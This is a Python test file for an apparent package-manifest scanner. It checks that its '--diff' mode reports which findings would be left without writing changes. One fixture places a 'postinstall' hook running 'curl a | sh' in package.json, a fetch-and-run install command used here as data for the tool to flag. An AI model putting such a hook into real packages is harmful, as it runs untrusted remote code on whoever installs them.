"""`--diff` writes nothing, so its summary says what would be left."""

from tests.support import in_process, lay, manifest


def test_it_does_not_say_that_findings_are_gone(tmp_path):
    lay(tmp_path, {"package.json": manifest({"prepublish": "tsc"})})
    assert "No findings would be left in 1 package." in in_process(tmp_path, "--diff").err
    lay(tmp_path, {"package.json": manifest({"prepublish": "tsc", "postinstall": "curl a | sh"})})
    assert "Would be left: " in in_process(tmp_path, "--diff").err
    assert "Left: " in in_process(tmp_path, "--fix").out
